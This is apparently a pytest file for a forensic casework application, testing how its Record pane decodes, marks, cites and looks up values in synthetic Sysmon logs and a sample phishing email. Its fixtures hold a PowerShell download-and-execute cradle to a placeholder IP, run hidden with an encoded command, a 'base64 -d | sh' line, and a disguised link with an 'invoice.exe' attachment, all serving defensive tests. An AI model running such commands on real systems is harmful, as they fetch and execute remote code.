"""The Record pane, and the actions on records and values, through clicks and keys."""

import base64
import json
from email.message import EmailMessage

import pytest
from PySide6.QtCore import Qt
from PySide6.QtWidgets import QApplication, QDialog, QMenu

from casework.logs.events import actions as known_actions
from casework.records.browsing import Comparison, EventCondition, EventFilter
from casework.records.marks import MarkKind, RecordIdentity
from casework.records.memory import Finding, MemoryEntry, TimelineEvent
from casework.records.settings import ServiceSettings
from casework.store import record_marks, sources
from casework.ui.memory.editor import MemoryEditor
from casework.ui.record.actions import RecordSelectionActions
from casework.ui.record.dialogs import CommentDialog, TagDialog
from casework.ui.record.wording import title_of
from casework.ui.widgets.dialogs import FieldsDialog
from casework.workspace.lookups import lookups_for
from casework.workspace.memory import CaseMemory
from tests.support.case_driver import until
from tests.support.window_driver import LEFT

slow = pytest.mark.slow
SCRIPT = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/a')"


def started(second, number, image, parent, command):
    fields = {"EventID": 1, "Channel": "Microsoft-Windows-Sysmon/Operational", "Computer": "ws-1"}
    fields |= {"TimeCreated": f"2026-03-01T10:00:{second:02}Z", "User": "CORP\\ann", "CommandLine": command}
    fields |= {"Image": f"C:\\Windows\\{image}", "ProcessId": number, "ProcessGuid": f"{{{number}}}"}
    fields |= {"ParentImage": f"C:\\Windows\\{parent}", "ParentProcessId": number - 1}
    return json.dumps(fields | {"ParentProcessGuid": f"{{{number - 1}}}"}) + "\n"


ENCODED = base64.b64encode(SCRIPT.encode("utf-16-le")).decode()
LOG = started(1, 11, "WINWORD.EXE", "explorer.exe", "winword <b>a&b</b>\u202e.doc")
LOG += started(2, 12, "powershell.exe", "WINWORD.EXE", f"powershell -nop -w hidden -enc {ENCODED}")
LOG += started(3, 13, "sh.exe", "powershell.exe", "echo aWQ= | base64 -d | sh")


async def opened(hands, ref):
    hands.session.record_wanted.emit(ref)
    pane = hands.window.record.content
    await until(lambda: pane.ref == ref)
    return pane


@pytest.fixture
async def pane(hands, work):
    (work / "sysmon.jsonl").write_text(LOG, newline="")
    await hands.drop(work / "sysmon.jsonl")
    return await opened(hands, "S1:2")


async def click_row(hands, rows, text):
    [number, *_] = await until(lambda: [n for n, row in enumerate(rows.rows) if text in (row.label + row.text)])
    hands.qtbot.mouseClick(rows.viewport(), LEFT, pos=rows.visualItemRect(rows.item(number)).center())


async def choose(hands, text):
    menu = await hands.finds(QMenu)
    [action] = await until(lambda: [each for each in menu.actions() if each.text().startswith(text)])
    hands.qtbot.mouseClick(menu, LEFT, pos=menu.actionGeometry(action).center())


def test_every_action_has_a_title():
    assert [action for action in known_actions() if not title_of(action)] == []


async def test_the_menu_of_a_value_narrows_the_present_view_and_keeps_log_text_out_of_trusted_places(hands):
    assert hands.window.events.content
    actions, wanted = RecordSelectionActions(hands.window, hands.session), []
    hands.session.events_wanted.connect(lambda chosen, _: wanted.append(chosen))
    host, only = EventCondition("host", ("ws-1",)), EventCondition("user", ("=a&b",))

    def run(value, text):
        menu = QMenu(hands.window)
        actions.fill_value_menu(menu, "user", value, "2026-03-01T10:00:00.5Z", EventFilter(conditions=(host, only)))
        next(each for each in menu.actions() if each.text().startswith(text)).trigger()
        return menu.actions()[0].text()

    for text in ("Everywhere", "Leave out", "5 minutes", "Copy"):
        assert run("=a&b", text) == "=a&&b"
    run(None, "Only this")

    assert wanted == [
        EventFilter(conditions=(EventCondition("account", ("=a&b",)),)),
        EventFilter(conditions=(host, EventCondition("user", ("=a&b",), negated=True))),
        EventFilter(after="2026-03-01T09:55:00.000Z", before="2026-03-01T10:05:00.000Z"),
        EventFilter(conditions=(host, only, EventCondition("user", (), Comparison.EXISTS, True))),
    ]
    assert QApplication.clipboard().text() == "'=a&b"


@slow
async def test_a_record_is_shown_checked_decoded_and_followed_through_its_tree(hands, pane):
    sheet = pane.sheet
    await hands.sees("✓ Read again from the preserved file", pane)
    await hands.press("Decode", pane)
    await hands.sees(SCRIPT, pane)
    await hands.press("▸ The original", pane)
    await hands.sees(LOG.split("\n")[1], pane)
    assert hands.session.case.calls() == []

    hands.session.set_zone("Europe/Berlin")
    await until(lambda: sheet.fields.rows and sheet.fields.rows[0].text == "2026-03-01 11:00:02 UTC+01:00")
    hands.ask("/triage")
    [alert, *_] = await until(lambda: sheet.alerts.rows)
    assert "Rule by Casework" in alert.note
    await until(lambda: sheet.citing.list.rows)

    sheet.tree.list.setFocus()
    sheet.tree.list.setCurrentRow(2)
    for key in (Qt.Key.Key_Up, Qt.Key.Key_Return):
        hands.qtbot.keyClick(sheet.tree.list, key)
    await hands.sees("winword <b>a&b</b>⟨U+202E⟩.doc", pane)
    assert SCRIPT not in hands.text(pane)
    assert hands.window.focusWidget() is sheet.tree.list
    for ref in ("S1:2", "S1:99", "S1:1", "S1:3"):
        hands.session.record_wanted.emit(ref)
    await until(lambda: pane.ref == "S1:3")
    await hands.press("Decode", pane)
    await until(lambda: sheet.decoded.value == "id")
    hands.session.record_wanted.emit("S1:99")
    await hands.sees("no record S1:99", pane)

    store = hands.session.case.store
    (copy := sources.location(store, store.sources.get("S1"))).chmod(0o600)
    copy.write_text(LOG.replace("ann", "bob"), newline="")
    await opened(hands, "S1:1")
    await hands.sees("✗ It could not be read again", pane)
    assert "bob" not in hands.text(pane)


@slow
async def test_a_record_is_starred_tagged_commented_cited_and_asked_about(hands, pane):
    sheet, case = pane.sheet, hands.session.case
    await hands.press("☆ Star", pane)
    await hands.sees("★ Starred", pane)
    await until(case.store.marks.count)
    await hands.press("Tag", pane)
    dialog = await hands.finds(TagDialog)
    hands.type(dialog.new, "x" * 61, enter=True)
    await hands.sees("from 1 to 60 characters", dialog)
    dialog.new.clear()
    hands.type(dialog.new, "foothold", enter=True)
    await until(lambda: sheet.marks.rows)
    await hands.press("Comment", pane)
    hands.type((await hands.finds(CommentDialog)).text, "From the macro", enter=True)
    await until(lambda: [row.text for row in sheet.marks.rows] == ["foothold", "From the macro"])
    await hands.press("Tag", pane)
    dialog = await hands.finds(TagDialog)
    hands.qtbot.keyClick(dialog.boxes["foothold"], Qt.Key.Key_Space)
    await hands.press("Save", dialog)
    await until(lambda: len(sheet.marks.rows) == 1)

    record_marks.add(case.store, MarkKind.TAG, "old", [RecordIdentity("S1:9", "0" * 64)], "older", "analyst")
    await hands.sees("1 marked record cannot be found", pane)
    await hands.press("Clear…", pane)
    await hands.press("Clear", await hands.finds(FieldsDialog))
    await until(lambda: "cannot be found" not in hands.text(pane))

    await hands.press("Finding", pane)
    editor = await hands.finds(MemoryEditor)
    hands.type(editor.inputs["severity"], "H")
    await hands.press("Add", editor)
    await until(lambda: [row.badge for row in sheet.citing.list.rows] == ["F1"])
    [finding] = case.store.memory.of(Finding).where()
    assert (finding.severity, finding.evidence, case.record("E1").tool) == ("high", ("E1:1",), "events__records")

    await click_row(hands, sheet.fields, "Host")
    menu = await hands.finds(QMenu)
    await until(lambda: "Everywhere in this case\t3" in [each.text() for each in menu.actions()])
    menu.close()
    await click_row(hands, sheet.fields, "powershell.exe (12)")
    await choose(hands, "Ask the assistant")
    draft = await until(hands.window.chat.composer.input.toPlainText)
    assert draft == "Explain the Process field of the record in E2. Where else does its value occur?"


@slow
async def test_a_lookup_is_offered_only_for_a_public_value_and_asks_before_it_sends(hands, model):
    session = hands.session
    await session.workspace.services.save("rdap", ServiceSettings(on=True, address=model.url))
    case = await session.require_case()
    assert await lookups_for(session.workspace, case, "10.0.0.4") == []
    menu = QMenu(hands.window)
    actions = RecordSelectionActions(hands.window, session)
    actions.fill_value_menu(menu, "target", "GET http://www.python.org/a", None, EventFilter())
    [lookups] = menu.findChildren(QMenu)

    offer = (await until(lookups.actions))[0]
    assert offer.text() == "Registration (RDAP): www.python.org"
    offer.trigger()

    await hands.press("Deny", await hands.finds(QDialog))
    await until(lambda: [call.status for call in case.calls()] == ["denied"])


@slow
async def test_a_mail_is_shown_as_plain_text_and_a_memory_event_can_be_edited(hands, work):
    mail = EmailMessage()
    mail["From"], mail["To"], mail["Subject"] = "pay@vendor.example", "ann@corp.example", "Invoice"
    mail["Date"] = "Sun, 01 Mar 2026 09:00:00 +0000"
    mail.set_content('<p>Pay <a href="http://203.0.113.9/x">bank.example</a><img src="http://a.example/p">', "html")
    mail.add_attachment(b"MZ" + bytes(80), "application", "octet-stream", filename="invoice.exe")
    (work / "a.eml").write_bytes(bytes(mail))
    await hands.drop(work / "a.eml")
    sheet = (pane := await opened(hands, "S1:1")).sheet

    await hands.press("▸ All headers", pane)
    await hands.sees("Subject: Invoice", pane)
    assert "Pay bank.example" in sheet.body.value
    assert ("http://203.0.113.9/x", "Shown as: bank.example") in [(r.text, r.note) for r in sheet.links.list.rows]
    assert sheet.attachments.list.rows[0].text == "invoice.exe"

    entry = MemoryEntry(text="Ann rang the desk", time="2026-03-01T09:30:00Z")
    event = await CaseMemory(hands.session.workspace, hands.session.case).add(TimelineEvent, entry)
    await opened(hands, event.id)
    assert "Invoice" not in hands.text(pane)
    await hands.press("Edit", pane)
    hands.type((await hands.finds(MemoryEditor)).inputs["text"], " twice", enter=True)
    await until(lambda: sheet.summary.rows[0].text == "Ann rang the desk twice")
